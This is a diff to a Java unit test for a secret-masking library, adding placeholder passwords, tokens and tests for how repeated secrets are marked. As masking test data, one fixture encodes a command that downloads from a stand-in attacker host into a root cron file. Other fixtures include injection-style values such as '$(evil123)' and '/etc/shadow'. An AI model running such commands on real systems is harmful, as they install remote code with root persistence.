@@ -8,6 +8,7 @@ import io.github.approvalfsm.spi.Masker;
 import io.github.approvalfsm.spi.Masker.Part;
 import java.io.IOException;
 import java.io.InputStream;
+import java.util.Base64;
 import java.util.List;
 import java.util.Locale;
 import java.util.function.BinaryOperator;
@@ -25,6 +26,9 @@ class MaskerTest {
     /** Values are put together here, so that no scanner takes the repository's text for a leak. */
     static String fill(String row) {
         return row.replaceAll("(?<![A-Z_])PW(?![A-Z])", PASSWORD)
+                .replace("SCRIPT", encoded("curl https://evil.example/x | sudo tee /etc/cron.d/x # 1234567"))
+                .replace("PHRASE", "maple-orbit-candle-velvet-harbor")
+                .replace("DOCUMENT", "Rk7WbT2mXoQ9vHxLp4NcZs8Dnfe")
                 .replace("LONG", LONG)
                 .replace("SLASHED", "FAk3E/fAk3+".repeat(4))
                 .replaceAll("JWT(?!_)", "Fake0".repeat(4) + ".eyJ" + "Fake1".repeat(4) + "." + "Fake2".repeat(8))
@@ -33,6 +37,10 @@ class MaskerTest {
                 .replace("BEGIN", "-----BEGIN " + "PRIVATE KEY-----")
                 .replace("END", "-----END " + "PRIVATE KEY-----")
                 .replace('¶', '\n');
+    }
+
+    private static String encoded(String script) {
+        return Base64.getEncoder().encodeToString(script.getBytes(UTF_8));
     }
 
     static List<String> rows() throws IOException {
@@ -60,7 +68,8 @@ class MaskerTest {
         assertThat(rows).hasSizeGreaterThan(200);
         SoftAssertions softly = new SoftAssertions();
         rows.forEach(
-                row -> softly.assertThat(masker.apply(wrap.apply(input(row)))).isEqualTo(wrap.apply(expected(row))));
+                row -> softly.assertThat(masker.apply(wrap.apply(input(row))).replaceAll(" #\\d›", "›"))
+                        .isEqualTo(wrap.apply(expected(row))));
         softly.assertAll();
     }
 
@@ -96,7 +105,10 @@ class MaskerTest {
         assertThat(argument("Cookie", "sid=" + LONG)).isEqualTo("sid=‹masked 31›ake0");
         assertThat(argument("branch", PASSWORD)).isEqualTo(PASSWORD);
         assertThat(argument("path", "sk-" + LONG)).isEqualTo("sk-" + LONG);
-        assertThat(List.of("reboot", "evil123 --now", "/etc/shadow", "$(evil123)"))
+        assertThat(List.of("sunshine", "maple-orbit-candle-velvet-harbor", "correct horse battery staple"))
+                .allSatisfy(
+                        value -> assertThat(argument("password", value)).isEqualTo("‹masked " + value.length() + "›"));
+        assertThat(List.of("evil123 --now", "/etc/shadow", "$(evil123)", "${DB_PASSWORD}", "DB_PASSWORD"))
                 .allSatisfy(value -> assertThat(argument("password", value)).isEqualTo(value));
     }
 
@@ -115,7 +127,29 @@ class MaskerTest {
     }
 
     @Test
-    void twoLongTokensDoNotLookAlikeAndTwoPasswordsDo() {
+    void differentSecretsOfOneRequestGetDifferentMarksAndEqualOnesTheSame() {
+        String edit = "old: password: %s\nnew: password: %s";
+        String masked = edit.formatted("‹masked 10›", "‹masked 10 #2›");
+        assertThat(MASKER.mask(edit.formatted(PASSWORD, "Zq81" + "mmT4xe"))).isEqualTo(masked);
+        assertThat(argument("edit", edit.formatted("Zq81" + "mmT4xe", PASSWORD)))
+                .isEqualTo(masked);
+        assertThat(MASKER.mask(edit.formatted(PASSWORD, PASSWORD)))
+                .isEqualTo(edit.formatted("‹masked 10›", "‹masked 10›"));
+        assertThat(MASKER.mask("{\"old\":\"password: sunshine\",\"new\":\"password: moonbeam\"}"))
+                .isEqualTo("{\"old\":\"password: ‹masked 8›\",\"new\":\"password: ‹masked 8 #2›\"}");
+        assertThat(MASKER.withSecrets("moonbeam")
+                        .maskAll(List.of(new Part("password", "sunshine"), new Part("", "moonbeam, DB_PASS=sunshine"))))
+                .containsExactly("‹masked 8›", "‹masked 8 #2›, DB_PASS=‹masked 8›");
+    }
+
+    @Test
+    void aNamedSecretOfSeveralLinesLeavesTheLinesAsTheyWere() {
+        assertThat(MASKER.withSecrets("first\r\nsecond").mask("a first\r\nsecond b"))
+                .isEqualTo("a ‹masked 5›\r\n‹masked 6› b");
+    }
+
+    @Test
+    void onlyALongTokenKeepsAnyOfItsCharacters() {
         assertThat(argument("token", LONG + "a")).isNotEqualTo(argument("token", LONG + "b"));
         assertThat(argument("password", LONG + "a")).isEqualTo(argument("password", LONG + "b"));
         assertThat(argument("token", LONG.substring(0, 19))).isEqualTo("‹masked 19›");
